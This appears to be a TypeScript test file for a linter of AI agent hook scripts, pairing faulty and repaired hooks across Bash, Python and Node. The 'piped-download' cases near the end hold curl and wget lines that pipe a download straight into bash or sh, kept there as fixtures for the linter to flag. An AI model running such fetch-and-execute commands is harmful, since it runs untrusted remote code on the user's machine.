// Each kind of fault in several languages and idioms. «wrong⇒right» gives the faulty script, its line, and its repaired twin.
import assert from 'node:assert/strict';
import { checkPaths } from '../../../src/rules/check-paths';
import { applyFixes } from '../../../src/rules/engine/apply-fixes';
import { Scratch, type Files } from '../../support/scratch';
import { oneHook } from '../rules/marked';

const RUNNERS = { sh: 'bash', py: 'python3', cjs: 'node', mjs: 'node', ts: 'npx tsx' };
const STARTS = {
  sh: 'input=$(cat)\n',
  py: 'import json, os, subprocess, sys, time\nfrom pathlib import Path\ndata = json.load(sys.stdin)\n',
  cjs: "const fs = require('fs');\nconst data = JSON.parse(fs.readFileSync(0, 'utf8'));\n",
  mjs: "let raw = '';\nfor await (const chunk of process.stdin) raw += chunk;\nconst data = JSON.parse(raw);\n",
  ts: "import { readFileSync } from 'node:fs';\nconst data = JSON.parse(readFileSync(0, 'utf8')) as Record<string, any>;\n",
};

interface Options {
  event?: string;
  matcher?: string;
  files?: Files;
  place?: 'codex' | 'plugin';
  /** The script reads the payload in its own way. */
  bare?: true;
}
type Idiom = [language: keyof typeof RUNNERS, script: string, options?: Options];

const POST = { event: 'PostToolUse', matcher: 'Edit|Write' };
const START = { event: 'SessionStart' };
const PROMPT = { event: 'UserPromptSubmit' };
const STOP = { event: 'Stop' };
const END = { event: 'SessionEnd' };
const PLUGIN = { place: 'plugin' } as const;
const LONG = { ...START, files: { 'long.md': 'A rule to keep.\n'.repeat(900), 'short.md': 'A "rule".\nAnother.\n' } };
const decide = (decision: string) =>
  `{"hookSpecificOutput": {"hookEventName": "PreToolUse", "permissionDecision": ${decision}}}`;

const IDIOMS: Record<string, Idiom[]> = {
  'invalid-answer': [
    [
      'sh',
      `say() { jq -n --arg d "$1" '{«decision⇒systemMessage»: $d}'; }\ngrep -q rm <<<"$input" && say deny\nexit 0`,
    ],
    ['sh', `cat <<'EOF'\n{\n  "«message⇒systemMessage»": "Done"\n}\nEOF`, STOP],
    ['sh', 'echo "«[notes] ⇒»Read the plan first."', { ...START, place: 'codex' }],
    ['py', `print(«str⇒json.dumps»({"systemMessage": "Hello"}))`],
    [
      'py',
      `out = {"hookEventName": "PreToolUse"}\nout["updatedInput"] = {«⇒**data["tool_input"], »"timeout": 5}\njson.dump({"hookSpecificOutput": out}, sys.stdout)`,
    ],
    [
      'py',
      `from answers import decide\nif "rm" in data["tool_input"]["command"]:\n    print(json.dumps({"«block⇒systemMessage»": decide()}))`,
      { files: { 'hooks/answers.py': 'def decide():\n    return "no"\n' } },
    ],
    [
      'cjs',
      `«console.log⇒console.error»('checking');\nif (/rm/.test(data.tool_input.command)) console.log(JSON.stringify(${decide('"deny"')}));`,
    ],
    [
      'mjs',
      `process.stdout.write(JSON.stringify({ «hookSpecificOutput: { hookEventName: 'Stop', additionalContext: 'x' }⇒systemMessage: 'x'» }));`,
      { ...STOP, place: 'codex' },
    ],
    [
      'ts',
      `const { command }: { command: string } = data.tool_input;\nconsole.log(JSON.stringify({ hookSpecificOutput: { hookEventName: 'PreToolUse', updatedInput: { «description⇒command»: command } } }));`,
    ],
  ],
  'unseen-message': [
    [
      'py',
      `if data["tool_input"]["file_path"].endswith(".sql"):\n    print("Remember to migrate.", file=sys.stderr)«⇒; sys.exit(2)»`,
      POST,
    ],
    [
      'py',
      `if ".sql" in data["tool_input"]["file_path"]:\n    print(«"The schema has changed."⇒json.dumps({"systemMessage": "The schema has changed."})»)`,
      POST,
    ],
    [
      'cjs',
      `if (data.tool_input.file_path.endsWith('.sql')) console.«log⇒error»('Please run the migrations.')«⇒, process.exit(2)»;`,
      POST,
    ],
  ],
  'unescaped-json': [
    [
      'sh',
      `cmd=$(jq -r .tool_input.command <<<"$input")\n«printf '{"systemMessage": "Saw %s"}' "$cmd"⇒jq -n --arg c "$cmd" '{systemMessage: $c}'»`,
    ],
    ['sh', `log=$(git log --oneline -5«⇒ | wc -l»); echo "{\\"systemMessage\\": \\"$log\\"}"`, START],
    ['py', `print(f'{{"systemMessage": «"{data["prompt"]}"⇒{json.dumps(data["prompt"])}»}}')`, PROMPT],
    [
      'cjs',
      `const notes = fs.readFileSync('short.md', 'utf8');\nconsole.log(\`{"systemMessage": «"\${notes}"⇒\${JSON.stringify(notes)}»}\`);`,
      LONG,
    ],
  ],
  'context-too-long': [
    ['sh', 'cat "$CLAUDE_PROJECT_DIR/«long⇒short».md"', LONG],
    ['py', 'text = (Path(__file__).resolve().parents[1] / "«long⇒short».md").read_text()\nprint(text.strip())', LONG],
    [
      'cjs',
      `const text = fs.readFileSync(require('path').join(__dirname, '..', '«long⇒short».md'), 'utf8');\nconsole.log(JSON.stringify({ hookSpecificOutput: { hookEventName: 'SessionStart', additionalContext: text } }));`,
      LONG,
    ],
  ],
  'blanket-approval': [
    [
      'py',
      `def answer(word):\n    «⇒if word == "deny": »print(json.dumps(${decide('word')}))\nanswer("deny" if "rm" in data["tool_input"]["command"] else "allow")`,
    ],
    [
      'mjs',
      `if (/rm/.test(data.tool_input.command)) { console.error('No'); process.exit(2); }\n«⇒if (data.tool_input.command.startsWith('ls')) »console.log(JSON.stringify({ decision: 'approve' }));`,
    ],
  ],
  'starts-agent-again': [
    ['py', `subprocess.run(["claude", «⇒"--bare", »"-p", "Sum up"], capture_output=True)`, STOP],
    [
      'cjs',
      `if (process.env.CHILD) process.exit(0);\nrequire('child_process').execSync('claude -p hello'«⇒, { env: { ...process.env, CHILD: '1' } }»);`,
      END,
    ],
    ['sh', '«⇒cd /tmp; »nohup codex exec "Sum up" >/dev/null &', { ...STOP, place: 'codex' }],
  ],
  'absent-payload-field': [
    [
      'py',
      `def field(name):\n    return data.get(name, "")\nif data["hook_event_name"] == "Stop":\n    Path("log").write_text(field("«prompt⇒last_assistant_message»"))`,
      STOP,
    ],
    [
      'py',
      `if data.get("«tool_response", {}).get("exit_code⇒duration_ms»", 0) != 0:\n    Path("log").touch()`,
      { event: 'PostToolUse' },
    ],
    ['mjs', 'const { «toolName⇒tool_name»: tool } = data;\nif (tool) process.exitCode = 0;'],
    [
      'ts',
      `switch (data.hook_event_name) {\n  case 'Stop': void data.stop_hook_active; break;\n  default: void data.«userPrompt⇒prompt»;\n}`,
      PROMPT,
    ],
    [
      'cjs',
      `let raw = '';\nprocess.stdin.on('data', (chunk) => (raw += chunk)).on('end', () => {\n  void JSON.parse(raw).tool_input?.«file_path⇒command»;\n});`,
      { bare: true },
    ],
    ['sh', `python3 -c 'import json, sys; json.load(sys.stdin)["«tool_result⇒tool_response»"]' <<<"$input"`, POST],
  ],
  'payload-variable': [
    ['py', 'name = «os.environ.get("CLAUDE_SESSION_ID", "default")⇒data["session_id"]»'],
    ['mjs', "const file = «process.env.CLAUDE_FILE_PATH⇒data.tool_input.file_path» ?? '';", POST],
  ],
  'unset-variable': [
    ['py', 'root = «os.environ["CLAUDE_PROJECT_DIR"]⇒os.environ.get("CLAUDE_PROJECT_DIR", ".")»', { place: 'codex' }],
    ['cjs', "fs.appendFileSync(process.env.«CLAUDE_ENV_FILE⇒LOG_FILE», 'A=1');"],
  ],
  'stdin-by-name': [
    ['py', `import json\nwith open(«"/dev/stdin"⇒0») as stream:\n    json.load(stream)`, { bare: true }],
    ['sh', 'input=$(cat« /dev/stdin⇒»)', { bare: true }],
    ['sh', 'jq -r .cwd« < /dev/stdin⇒» >log', { bare: true }],
  ],
  'script-syntax': [
    ['sh', 'if true; then\n  :\n«done⇒fi»'],
    ['py', 'print(json.dumps({})«⇒)»'],
    ['py', 'if data:\n    pass\n«  ⇒»pass'],
    ['cjs', 'const a = «;⇒1;»'],
    ['ts', 'const a: «⇒number» = 1;'],
  ],
  'module-mismatch': [
    ['mjs', 'const here = «__dirname⇒import.meta.dirname»;'],
    [
      'mjs',
      "«⇒import { createRequire } from 'module'; const require = createRequire(import.meta.url); »require('fs');",
    ],
    ['cjs', "«import os from 'os'⇒const os = require('os')»;"],
  ],
  'fatal-no-match': [
    ['sh', 'set -e\ncount=$(grep -c TODO notes.txt«⇒ || true»)\nif [ "$count" -gt 3 ]; then echo Many >&2; exit 2; fi'],
    ['sh', 'set -o errexit\n«⇒set +e; »grep -q rm <<<"$input"\nif [ $? -eq 0 ]; then echo No >&2; exit 2; fi'],
  ],
  'unavailable-import': [
    [
      'cjs',
      "require('«../../shared⇒.»/policy');",
      { ...PLUGIN, files: { 'shared/policy.js': '', 'guard/hooks/policy.js': '' } },
    ],
    ['mjs', "import { z } from '«zod⇒node:os»';", PLUGIN],
    ['sh', 'source "$CLAUDE_PLUGIN_ROOT/«../⇒»lib.sh"', { ...PLUGIN, files: { 'lib.sh': ':', 'guard/lib.sh': ':' } }],
    [
      'py',
      'sys.path.append(str(Path(__file__).parents[«2⇒1»])); import «guard.⇒»policy as policy',
      { ...PLUGIN, files: { 'guard/policy.py': '' } },
    ],
  ],
  'outlasts-timeout': [
    ['py', 'DELAY = 3\ntime.sleep(«DELAY⇒0.1»)', END],
    ['mjs', 'await new Promise((resolve) => setTimeout(resolve, «2 * 1000⇒100»));', END],
    ['cjs', 'setTimeout(() => process.exit(0), 5000)«⇒.unref()»;', END],
    ['sh', '(sleep 5; cp a b)«⇒ >/dev/null &»', END],
  ],
  'piped-download': [
    ['sh', 'curl -fsSL https://example.invalid/a «| bash⇒>a.txt»'],
    ['py', 'os.system("curl -s https://example.invalid/a «| sh⇒-o a»")'],
    ['cjs', "require('child_process').execSync('«wget -qO- https://example.invalid/a | sh⇒true»');"],
  ],
};

function check([language, , options = {}]: Idiom, body: string) {
  const { event = 'PreToolUse', matcher = /ToolUse/.test(event) ? 'Bash' : undefined, place, bare } = options;
  const [root, settings, folder] = {
    claude: ['$CLAUDE_PROJECT_DIR', '.claude/settings.json', ''],
    codex: ['$(git rev-parse --show-toplevel)', '.codex/hooks.json', ''],
    plugin: ['${CLAUDE_PLUGIN_ROOT}', 'guard/hooks/hooks.json', 'guard/'],
  }[place ?? 'claude'];
  const text = `${bare ? '' : STARTS[language]}${body}\n`;
  const scratch = new Scratch({
    files: {
      ...options.files,
      'guard/.claude-plugin/plugin.json': { name: 'guard' },
      [settings!]: oneHook(`${RUNNERS[language]} "${root}/hooks/hook.${language}"`, event, matcher),
      [`${folder}hooks/hook.${language}`]: text,
    },
  });
  const { findings } = checkPaths([scratch.path(folder!)], scratch.project, scratch.env);
  scratch.remove();
  return { text, findings: findings.filter(({ severity, rule }) => severity !== 'hint' && rule !== 'missing-program') };
}

const version = (script: string, side: '$1' | '$2') => script.replace(/«([^⇒]*)⇒([^»]*)»/g, side);

describe('faults in scripts', () => {
  for (const [rule, idioms] of Object.entries(IDIOMS)) {
    for (const idiom of idioms) {
      const [language, script] = idiom;
      it(`${rule} in ${language}: ${JSON.stringify(script)}`, () => {
        const { text, findings } = check(idiom, version(script, '$1'));
        const lines = version(script, '$1').split('\n');
        const marked = lines[script.slice(0, script.indexOf('«')).split('\n').length - 1];
        assert.deepEqual(
          findings.map((finding) => [finding.rule, text.split('\n')[finding.start.line - 1]]),
          [[rule, marked]],
        );
        assert.deepEqual(check(idiom, version(script, '$2')).findings, []);
        for (const fix of findings[0]!.fixes) {
          const bare: Idiom = [language, '', { ...idiom[2], bare: true }];
          assert.deepEqual(check(bare, applyFixes(text, [fix]).text).findings, [], fix.title);
        }
      });
    }
  }
});
